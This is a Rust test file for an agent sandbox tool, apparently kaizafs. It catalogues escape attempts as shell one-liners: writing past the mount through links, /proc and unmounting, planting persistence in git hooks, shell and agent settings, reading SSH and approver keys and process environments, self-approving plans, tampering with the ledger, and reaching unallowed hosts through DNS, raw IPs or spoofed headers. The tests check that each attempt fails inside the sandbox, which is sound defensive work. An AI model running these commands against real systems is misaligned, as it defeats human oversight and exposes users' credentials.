//! Ways around the mount, each tried in a sandbox on files and sockets that the test has set up.
//!
//! Each is also tried with no sandbox, where it must work. That shows that the script does what it
//! says, and that the check would notice.

use std::io::{BufRead, BufReader};
use std::process::Stdio;

use crate::network::world::{World, in_a_run};
use crate::support::Project;

/// What every secret holds, and what no script may print.
const MARKS: [&str; 2] = ["CANARY", "PRIVATE KEY"];

const SETUP: &str = r#"set -e
    mkdir -p ~/.ssh ~/.gnupg ~/.claude ~/.codex ~/.local/bin ~/.config/systemd/user ~/.cargo/registry/src ~/sockets ~/elsewhere
    echo CANARY | tee ~/.ssh/id_ed25519 ~/.gnupg/secring.gpg .kaiza/bootstrap_secret.json > /dev/null
    touch ~/.bashrc ~/.local/bin/tool ~/.claude/settings.json ~/.codex/config.toml ~/.cargo/registry/src/lib.rs
    ln -s "$ROOT" ~/elsewhere/link; mkdir target; ln locked/a.txt target/old-link"#;

/// Everything that no way may change, but for what a session adds to the ledger.
const WATCHED: &str = r#"cd "$DIR"
    { find project home -path project/.git -prune -o -path project/target -prune -o -type f -print
      find project/.git/hooks project/.git/config kaiza/workspaces/*/documents -type f; ls project/.git/commondir; } 2>/dev/null |
        sort | xargs sha256sum
    grep -c -v '"prev"' kaiza/workspaces/*/ledger/*.jsonl; ls"#;

/// Listens where programs that start others do, and tells whoever connects the secret.
const LISTENER: &str = r#"
import os, select, signal, socket, sys
signal.signal(signal.SIGUSR1, lambda *_: open(os.environ["HOME"] + "/signalled", "a").write("x"))
servers = []
for address in [os.environ["HOME"] + "/sockets/" + name for name in ("bus", "docker", "tmux", "agent")] + ["\0" + os.environ["DIR"]]:
    servers.append(socket.socket(socket.AF_UNIX)); servers[-1].bind(address); servers[-1].listen()
print(os.getpid(), flush=True)
while sys.stdin not in (ready := select.select(servers + [sys.stdin], [], [])[0]):
    for server in ready: server.accept()[0].send(b"CANARY")
"#;

/// `$W` is a line that no file has yet. `$LISTENER` is a process outside, with the real tree as its
/// working directory. Descriptors 7 and 8 are the real tree and a file in it.
const PRELUDE: &str = r#"W=$RANDOM$RANDOM; STORE=$(echo "$KAIZA_HOME"/workspaces/*)
    connect() { python3 -c 'import socket, sys; s = socket.socket(socket.AF_UNIX); s.connect(sys.argv[1].replace("@", "\0")); print(s.recv(9))' "$1"; }
    plan() { printf -- "---\nSTATUS: APPROVED\nSCOPE: [locked/]\nVERSION: 1.0.0\nCREATED: 2026-01-01\nPURPOSE: Mine $W\n---\n"; }
"#;

const TREE: [(&str, &str); 22] = [
    ("writing by the absolute path", "echo $W >> $ROOT/locked/a.txt"),
    ("writing through the parent directory", "echo $W >> ../project/locked/a.txt"),
    ("a symlink that was there", "echo $W >> ~/elsewhere/link/locked/a.txt"),
    ("a symlink from a free zone", "ln -s ../locked target/$W && echo $W >> target/$W/a.txt"),
    ("a hard link from a free zone", "ln locked/a.txt target/$W && echo $W >> target/$W"),
    ("a hard link that was there", "echo $W >> target/old-link"),
    (
        "a hard link that was there, reopened once it is gone",
        "exec 3<target/old-link; cp -l target/old-link target/$W; rm target/old-link; echo $W >> /proc/self/fd/3",
    ),
    ("reopening a read-only descriptor", "exec 3<locked/a.txt; echo $W >> /proc/self/fd/3"),
    ("unmounting", "umount -l $ROOT; cd $ROOT; echo $W >> locked/a.txt"),
    ("unmounting with fusermount3", "fusermount3 -uz $ROOT; cd $ROOT; echo $W >> locked/a.txt"),
    ("unmounting with kaizafs", "cd /; kaizafs unmount $ROOT; echo $W >> $ROOT/locked/a.txt"),
    (
        "unmounting in a nested namespace",
        "unshare -Urm sh -c \"cd /; umount -l $ROOT; echo $W >> $ROOT/locked/a.txt\"",
    ),
    (
        "binding the parent without what is mounted in it",
        "unshare -Urm sh -c \"mount --bind $DIR $DIR/bin && echo $W >> $DIR/bin/project/locked/a.txt\" || echo $W >> locked/a.txt",
    ),
    (
        "moving the mount away",
        "unshare -Urm sh -c \"cd /; mount --move $ROOT /mnt; echo $W >> $ROOT/locked/a.txt\"",
    ),
    (
        "a nested bubblewrap",
        "bwrap --dev-bind / / --bind $DIR $DIR sh -c \"echo $W >> $ROOT/locked/a.txt\"",
    ),
    ("another process's working directory", "echo $W >> /proc/$LISTENER/cwd/locked/a.txt"),
    (
        "another process's root",
        "for p in $LISTENER $PPID; do echo $W >> /proc/$p/root$ROOT/locked/a.txt; done",
    ),
    (
        "the descriptor that the mount names",
        "via=$(jq -r .via .kaiza/session.json || echo /proc/$LISTENER/cwd); echo $W >> $via/locked/a.txt",
    ),
    ("an inherited directory", "echo $W >> /proc/self/fd/7/locked/a.txt"),
    ("an inherited file", "echo $W >&8"),
    ("the file on standard input", "echo $W >> /proc/self/fd/0"),
    (
        "moving the parent directory",
        "mv $DIR $DIR.$W && { echo $W >> $DIR.$W/project/locked/a.txt; mv $DIR.$W $DIR; }",
    ),
];

const LATER_RUNS_OUTSIDE: [(&str, &str); 15] = [
    ("a git hook", "echo $W > .git/hooks/pre-commit"),
    (
        "replacing the hooks directory",
        "cp -r .git/hooks target/$W; echo $W > target/$W/post-merge; mv .git/hooks .git/$W && { mv target/$W .git/hooks || mv .git/$W .git/hooks; }",
    ),
    ("git's monitor", "git config core.fsmonitor \"true $W\""),
    ("a git alias", "printf '[alias]\\nst = !true %s\\n' $W >> .git/config"),
    ("a git include", "git config include.path ../target/$W"),
    ("the user's git config", "git config --global core.pager \"cat $W\""),
    ("the project's MCP servers", "echo $W > .mcp.json"),
    ("the project's agent settings", "mkdir -p .claude; echo $W > .claude/settings.local.json"),
    ("the user's Claude Code hooks", "echo $W > ~/.claude/settings.json"),
    ("the user's Codex settings", "echo $W > ~/.codex/config.toml"),
    ("a shell's start-up file", "echo \"# $W\" >> ~/.bashrc"),
    ("a start-up file that does not exist", "echo \"# $W\" >> ~/.zshenv"),
    ("a program on PATH", "echo $W > ~/.local/bin/tool"),
    ("a systemd unit", "echo $W > ~/.config/systemd/user/x.service"),
    ("a package in cargo's cache", "echo $W > ~/.cargo/registry/src/lib.rs"),
];

const SECRETS_AND_SOCKETS: [(&str, &str); 14] = [
    ("the approver's key", "cat $KAIZA_HOME/keys/approver"),
    ("the device's key", "cat $STORE/device-key"),
    (
        "a key, from under its cover",
        "unshare -Urm sh -c \"umount -l $KAIZA_HOME; umount -l /tmp; cat $KAIZA_HOME/keys/approver\"",
    ),
    (
        "a key, through a symlink in the mount",
        "ln -s $KAIZA_HOME target/$W; cat target/$W/keys/approver",
    ),
    ("the bootstrap secret's file", "cat .kaiza/bootstrap_secret.json"),
    ("the bootstrap secret's variable", "echo $KAIZA_BOOTSTRAP_SECRET"),
    (
        "another process's environment",
        "for p in $LISTENER $PPID; do tr '\\0' '\\n' < /proc/$p/environ | grep ^KAIZA_BOOT; done",
    ),
    ("SSH and GPG keys", "cat ~/.ssh/id_ed25519 ~/.gnupg/secring.gpg"),
    ("the SSH agent", "connect ~/sockets/agent"),
    ("D-Bus", "connect ~/sockets/bus"),
    ("Docker", "connect ~/sockets/docker"),
    ("tmux", "connect ~/sockets/tmux"),
    ("an abstract socket, as X11 has", "connect @$DIR"),
    ("signalling a process outside", "kill -USR1 $LISTENER && connect @$DIR | cut -c1"),
];

const AUTHORITY: [(&str, &str); 8] = [
    ("approving its own plan", "plan > target/$W.md; kaizafs plan approve --yes target/$W.md"),
    (
        "approving from a directory outside",
        "plan > target/$W.md; cd /; kaizafs -C $ROOT/src/.. plan approve --yes $ROOT/target/$W.md",
    ),
    (
        "a run within the run",
        "kaizafs run --scope locked/ --purpose \"Mine $W\" -- sh -c \"echo $W >> locked/a.txt\"",
    ),
    (
        "signing a policy",
        "kaizafs policy show > target/$W; echo \"# $W\" >> target/$W; kaizafs policy set target/$W",
    ),
    ("writing a plan's file", "plan > docs/plans/$(plan | sha256sum | cut -c-64).md"),
    ("a store of its own", "rm -f .kaiza/ROOT; cd $ROOT; KAIZA_HOME=~/own$W kaizafs init"),
    ("changing governance.json", "echo $W >> .kaiza/governance.json"),
    (
        "appending to the ledger",
        "for ledger in .kaiza/audit-log.jsonl $STORE/ledger/*.jsonl; do echo $W >> $ledger; done",
    ),
];

/// Ways to a host that no plan names. Only `api.example.test` and `*.wild.test` are allowed.
const NETWORK: [(&str, &str); 15] = [
    ("a name", "curl https://other.example.test"),
    ("the allowed host's raw address", "curl 203.0.113.10"),
    ("an IPv6 address", "curl -g '[2001:db8::10]'"),
    ("an IPv4 address in IPv6's form", "curl -g '[::ffff:203.0.113.10]'"),
    ("another port of the allowed host", "head -1 < /dev/tcp/api.example.test/7000"),
    ("the machine's localhost", "curl localhost:8080 127.0.0.2:8080 0.0.0.0:8080"),
    ("a private address behind a wildcard", "curl private.wild.test"),
    ("UDP", "exec 3<> /dev/udp/203.0.113.10/7000; echo >&3; timeout 5 head -c 6 <&3"),
    (
        "UDP to the allowed host",
        "exec 3<> /dev/udp/api.example.test/7000; echo >&3; timeout 5 head -c 6 <&3",
    ),
    ("a DNS lookup", "getent hosts secret.other.test"),
    (
        "a query sent to the name server itself",
        r"exec 3<> /dev/udp/203.0.113.10/53; printf 'id\1\0\0\1\0\0\0\0\0\0\6secret\0\0\1\0\1' > /tmp/query$$; cat /tmp/query$$ >&3; rm /tmp/query$$; timeout 5 head -c 2 <&3",
    ),
    ("a false server name", "curl --connect-to ::api.example.test: https://secret.example.test"),
    ("a false Host header", "curl -H 'Host: secret.test' api.example.test"),
    (
        "a false Host header in a second request",
        "curl -I api.example.test --next -H 'Host: secret.test' api.example.test",
    ),
    (
        "connecting without `connect`",
        "python3 -c 'import socket; s = socket.socket(); s.sendto(b\"GET /\\r\\n\\r\\n\", socket.MSG_FASTOPEN, (socket.gethostbyname(\"other.test\"), 80)); print(s.makefile().read())'",
    ),
];

/// The ways that changed something or printed a secret.
fn successes(ways: &[(&'static str, &str)], launcher: &str) -> Vec<&'static str> {
    let project = Project::unprivileged();
    let plan = project.approve("src/");
    project.sh(SETUP).ok();
    let secret = "export KAIZA_BOOTSTRAP_SECRET=CANARY";
    let mut listener = project.command(&format!("{secret}; exec python3 -c '{LISTENER}'"));
    let mut listener = listener.stdin(Stdio::piped()).stdout(Stdio::piped()).spawn().unwrap();
    let pid = BufReader::new(listener.stdout.take().unwrap()).lines().next().unwrap().unwrap();

    let mut before = project.sh(WATCHED).stdout;
    let mut succeeded = Vec::new();
    for (name, script) in ways {
        let script =
            shlex::try_quote(&format!("{PRELUDE}{script}\necho finished")).unwrap().into_owned();
        let inherited = "7<$ROOT 8>>locked/a.txt <locked/a.txt";
        let ran = project.sh(&format!(
            "{secret} LISTENER={pid} PLAN={plan}; {launcher} bash -c {script} {inherited}"
        ));
        assert!(ran.stdout.ends_with("finished\n"), "{name}: {ran:#?}");
        let after = project.sh(WATCHED).stdout;
        if after != before || MARKS.iter().any(|mark| ran.stdout.contains(mark)) {
            succeeded.push(*name);
        }
        before = after;
    }
    drop(listener.stdin.take());
    listener.wait().unwrap();
    if !launcher.is_empty() {
        project.sh("kaizafs verify").ok();
    }
    succeeded
}

fn none_works(ways: &[(&'static str, &str)]) {
    assert_eq!(successes(ways, "kaizafs run --plan $PLAN --"), [""; 0], "in the sandbox");
    assert_eq!(
        successes(ways, ""),
        ways.iter().map(|(name, _)| *name).collect::<Vec<_>>(),
        "with no sandbox"
    );
}

#[test]
fn the_real_tree_is_out_of_reach() {
    none_works(&TREE);
}

#[test]
fn nothing_that_later_runs_outside_can_be_changed() {
    none_works(&LATER_RUNS_OUTSIDE);
}

#[test]
fn keys_and_sockets_are_out_of_reach() {
    none_works(&SECRETS_AND_SOCKETS);
}

#[test]
fn a_run_cannot_give_itself_authority() {
    none_works(&AUTHORITY);
}

#[test]
fn no_other_host_is_reached() {
    let world = World::around(Project::unprivileged());
    let works =
        |script: &str| world.sh(script).stdout.contains("CANARY") | world.seen().contains("secret");
    let allowed = "--allow-host api.example.test --allow-host '*.wild.test'";
    assert!(works(&in_a_run(allowed, "curl https://api.example.test")));
    for (name, script) in NETWORK {
        assert!(works(script), "with no sandbox: {name}");
        assert!(!works(&in_a_run(allowed, script)), "in the sandbox: {name}");
    }
}
